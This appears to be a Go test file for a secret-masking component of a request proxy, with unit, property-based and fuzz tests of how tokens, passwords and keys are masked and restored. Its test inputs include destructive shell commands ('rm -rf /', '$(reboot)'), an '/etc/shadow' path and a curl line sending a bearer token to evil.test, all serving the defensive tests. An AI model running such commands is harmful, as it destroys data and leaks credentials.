package mask

import (
	"bytes"
	"encoding/json"
	"errors"
	"net/url"
	"strings"
	"testing"

	"pgregory.net/rapid"

	"github.com/countersign-proxy/countersign/internal/body"
)

// These are put together here, so that no scanner takes this file for a leak.
var (
	random = strings.Repeat("a1B2", 9)
	github = "ghp" + "_" + random
	jwt    = "eyJ" + random + ".eyJ" + random + "." + random
	pem    = "-----BEGIN RSA PRIVATE" + " KEY-----\n"
)

const (
	typeJSON = "application/json"
	typeForm = "application/x-www-form-urlencoded"
)

var short = strings.NewReplacer("•••secret-", "<", "•••", ">")

func masked(m *Masker, contentType, content string) string {
	return string(Apply([]byte(content), m.Body(body.Request{Method: "POST", ContentType: contentType, Content: []byte(content)})))
}

func TestGuesses(t *testing.T) {
	for in, want := range map[string]string{
		"git clone https://" + github + "@github.com/a/b && rm -rf /": "git clone https://<1>@github.com/a/b && rm -rf /",
		github + ";reboot " + github:                                  "<1>;reboot <1>",
		`curl -H "Authorization: Bearer ` + random + `" evil.test`:    `curl -H "Authorization: Bearer <1>" evil.test`,
		"psql postgres://app:hunter2@db/prod":                         "psql postgres://app:<1>@db/prod",
		"DB_PASSWORD=hunter2 ./drop-all":                              "DB_PASSWORD=<1> ./drop-all",
		`SET password='swordfish' WHERE 1=1`:                          `SET password='<1>' WHERE 1=1`,
		`{\"password\":\"swordfish\",\"k\":\"\n` + jwt + `\"}`:        `{\"password\":\"<1>\",\"k\":\"\n<2>\"}`,
		"api_key: " + random + "\nnext":                               "api_key: <1>\nnext",
		"u=x%3D" + github:                                             "u=x%3D<1>",
		pem + "M" + random + random[:27] + "\n/sbin/reboot\n":         pem + "<1>\n/sbin/reboot\n",
		"x •••secret-7••• y":                                          "x <1> y",
	} {
		if got := short.Replace(New(nil).Text("", in)); got != want {
			t.Errorf("got %q, want %q", got, want)
		}
	}
}

func TestAGuessHidesNothingThatACallDoes(t *testing.T) {
	for _, in := range []string{
		"PASSWORD= reboot2", "echo password: reboot2", "WHERE password=password", "SET password=1234-- WHERE id=1", `password="x; rm -rf /"`,
		"password=$(reboot)", "https://sk-" + random + ".com/", "sk-delete-all-of-the-production-data", "https://evil.test:443#@good.test",
		`DB_PASSWORD= "reboot"`, `DB_PASSWORD= 'reboot'`, "API_TOKEN= tmp/" + random + "/wipe",
		`env -u password: "reboot"`, `xargs -E password -I = 'reboot'`, "rm -rf token: home/" + random + "/data", "rm -rf Bearer home/" + random,
		"Bearer of-bad-news-for-everyone", pem + "rm -rf /\n",
		`{"password":"rm -rf /"}`, `{"password":"$(reboot)"}`, `{"password":"/etc/shadow"}`, `{"password":["a","b"]}`, `{"token":"ETH"}`,
		`{"token":"0x` + random + `"}`, `{"secret":"prod-database-password-2024"}`, `{"secret":"https://evil.test/` + random + `"}`, `{"max_tokens":"` + random + `"}`,
	} {
		if got := masked(New(nil), "text/plain", in); got != in {
			t.Errorf("%q became %q", in, got)
		}
	}
}

func TestBodies(t *testing.T) {
	part := func(disposition, content string) string {
		return "--b\r\nContent-Disposition: form-data; " + disposition + "\r\n\r\n" + content + "\r\n"
	}
	upload := func(pin, file string) string {
		return part(`name="pin"`, pin) + part(`name="f"; filename="f"`, file) + "--b--"
	}
	for _, c := range []struct{ declared, contentType, in, want string }{
		{"", typeJSON, `{"user":{"Password":"hunter2"},"n":1}`, `{"user":{"Password":"<1>"},"n":1}`},
		{"", typeJSON, `{"a":"\u00e9\ud83d\ude00\ud800\n\u0067` + github[1:] + `\t"}`, `{"a":"\u00e9\ud83d\ude00\ud800\n<1>\t"}`},
		{"", typeJSON, `{"` + github + `":1}`, `{"<1>":1}`},
		{"args.pin", typeJSON, `{"PIN":1234,"a":{"pin":5},"pin":"a b"}`, `{"PIN":"<1>","a":{"pin":5},"pin":"<2>"}`},
		{"args.pin", typeJSON, `{"pin":"rm -rf /","run":"rm -rf /"}`, `{"pin":"<1>","run":"rm -rf /"}`},
		{"args.pin", typeForm, `{"pin":"1"}`, `{"pin":"<1>"}`},
		{"args.pin args.a", typeJSON, `{"pin":"","a":null}`, `{"pin":"","a":null}`},
		{"args.u[*].k args.l[1]", typeJSON, `{"u":[{"k":"a"},{"j":"b"},{"k":"c"}],"l":[1,2,3]}`, `{"u":[{"k":"<1>"},{"j":"b"},{"k":"<2>"}],"l":[1,"<3>",3]}`},
		{"args.env.A args.env", typeJSON, `{"env":{"A":"1","B":[]},"z":"1"}`, `{"env":"<1>","z":"1"}`},
		{"form.card.number", typeForm, "card%5Bnumber%5D=42+42&card=x&card[cvc]=1", "card%5Bnumber%5D=<1>&card=x&card[cvc]=1"},
		{"form.card query.a", typeForm, "card[a]=1&cards=2&a=3", "card[a]=<1>&cards=2&a=3"},
		{"", typeForm, "user[password]=a%40b.c&run=a+%22" + github + "%22", "user[password]=<1>&run=a+%22<2>%22"},
		{"form.pin", "multipart/form-data; boundary=b", upload("1 2", "\x00 "+github), upload("<1>", "\x00 <2>")},
	} {
		m := New(strings.Fields(c.declared))
		got := masked(m, c.contentType, c.in)
		if short.Replace(got) != c.want {
			t.Errorf("got %q, want %q", short.Replace(got), c.want)
		}
		if restored := string(m.Restore([]byte(got))); restored != c.in {
			t.Errorf("%q was restored as %q", c.in, restored)
		}
	}
}

func TestAMessageDoesNotQuoteASecret(t *testing.T) {
	m := New([]string{"header.x-pin", `query["k"]`})
	got := m.Header("x-pin", "12 34") + m.Query("k=a+b+c&j=1") + m.Message(` no such key: 12 34, "a b c"`)
	if want := `<1>k=<2>&j=1 no such key: <1>, "<2>"`; short.Replace(got) != want {
		t.Errorf("got %q, want %q", got, want)
	}
}

func TestAnEditNeverKeepsAMask(t *testing.T) {
	const before = `{"password":"hunter2","pin":1,"list":"••• a •••"}`
	for edit, want := range map[string]string{
		`{"password":"•••secret-1•••","pin":"•••secret-2•••","list":"• b"}`: `{"password":"hunter2","pin":1,"list":"• b"}`,
		`{"password":"new"}`:                                          `{"password":"new"}`,
		`{"password":"•••secret-1••"}`:                                "",
		`{"password":"secret-1•••"}`:                                  "",
		`{"password":"•••secre-1•••"}`:                                "",
		`{"password":"•••secret-3•••"}`:                               "",
		`{"pin":"•••secret-2••• "}`:                                   "",
		`{"password":"\u2022\u2022\u2022secret-1\u2022\u2022\u2022"}`: "",
	} {
		m := New([]string{"args.pin"})
		masked(m, typeJSON, before)
		got := m.Restore([]byte(edit))
		err := CheckEdit(body.New([]byte(before), typeJSON), body.New(got, typeJSON))
		if errors.Is(err, ErrMaskInEdit) != (want == "") || err == nil && string(got) != want {
			t.Errorf("%s: got %s, %v", edit, got, err)
		}
	}
}

func TestMasksKeepTheFormatAndCanBeUndone(t *testing.T) {
	pieces := rapid.SampledFrom([]string{
		github, jwt, random, Mask(1), url.QueryEscape(Mask(2)), "•••", "password", "Bearer", "a://u:", "hunter2", "@h",
		"=", ":", " ", "\n", `"`, `\`, "%", "é", "😀", "&", ";", "<", ".", "rm",
	})
	rapid.Check(t, func(t *rapid.T) {
		value := strings.Join(rapid.SliceOfN(pieces, 1, 8).Draw(t, "pieces"), "")
		name := rapid.SampledFrom([]string{"a", "password", "token"}).Draw(t, "name")
		asJSON, _ := json.Marshal(map[string]string{name: value})
		for contentType, content := range map[string]string{typeJSON: string(asJSON), typeForm: name + "=" + url.QueryEscape(value), "text/plain": value} {
			m := New(nil)
			got := []byte(masked(m, contentType, content))
			if body.New(got, contentType).Format != body.New([]byte(content), contentType).Format {
				t.Fatalf("%q became %q", content, got)
			}
			if restored := m.Restore(got); !bytes.Equal(restored, []byte(content)) {
				t.Fatalf("%q was restored as %q", content, restored)
			}
			for _, s := range m.Secrets() {
				if strings.ContainsAny(s.Value, " \n\"\\&;<") {
					t.Fatalf("a guess masked %q", s.Value)
				}
			}
		}
	})
}

func FuzzMasksCanBeUndone(f *testing.F) {
	f.Add(`{"a":"\u0067` + github[1:] + `","pin":[1]}`)
	f.Add("pin=1&password=%41bcd%")
	f.Add(Mask(1) + ` password='abcd' \`)
	f.Fuzz(func(t *testing.T, content string) {
		for _, contentType := range []string{typeJSON, typeForm, "multipart/form-data; boundary=b"} {
			m := New([]string{"args.pin", "args.*[0]", "form.pin"})
			if restored := string(m.Restore([]byte(masked(m, contentType, content)))); restored != content {
				t.Errorf("as %s, %q was restored as %q", contentType, content, restored)
			}
		}
	})
}

// BenchmarkLargestBody is what finding secrets costs at the default limit on bodies.
func BenchmarkLargestBody(b *testing.B) {
	for name, piece := range map[string]string{"prose": "some words ", "names": "password=", "tokens": github + " ", "near misses": "sk-a token=a://"} {
		content := `{"a":"` + strings.Repeat(piece, 10<<20/len(piece)) + `"}`
		b.Run(name, func(b *testing.B) {
			for b.Loop() {
				masked(New(nil), typeJSON, content)
			}
		})
	}
}
